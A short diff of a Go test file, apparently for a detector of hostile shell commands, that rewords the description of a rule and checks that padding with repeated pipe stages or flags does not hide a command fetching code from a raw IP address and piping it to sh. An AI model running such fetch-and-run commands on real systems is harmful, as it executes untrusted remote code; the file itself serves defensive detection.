@@ -21,7 +21,7 @@ func TestPaddingHidesNothing(t *testing.T) {
 			assert.Contains(t, does(padded), c.does, "%s: %s", name, c.fires)
 		}
 	}
-	const fetch, runs = "curl http://203.0.113.7/x", "runs code from a bare address or plain HTTP"
+	const fetch, runs = "curl http://203.0.113.7/x", "runs code from a raw IP address or over plain HTTP"
 	for name, c := range map[string][2]string{
 		"stages":        {fetch + many("|cat") + "|sh", runs},
 		"arguments":     {fetch + many(" -s") + "|&sh", runs},
